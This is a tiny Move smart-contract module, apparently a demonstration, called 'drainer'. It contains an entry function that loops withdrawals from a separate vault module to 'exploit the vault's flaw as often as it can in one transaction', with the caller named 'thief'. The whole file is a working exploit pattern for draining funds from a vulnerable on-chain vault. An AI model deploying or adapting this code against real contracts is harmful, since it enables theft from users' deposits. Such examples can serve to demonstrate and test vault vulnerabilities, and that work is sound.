/// Exploits the vault's flaw as often as it can in one transaction.
module example::drainer {
    use example::vault;

    public entry fun drain(thief: &signer, vault: address, times: u64, octas: u64) {
        for (attempt in 0..times) vault::withdraw(thief, vault, octas);
    }
}
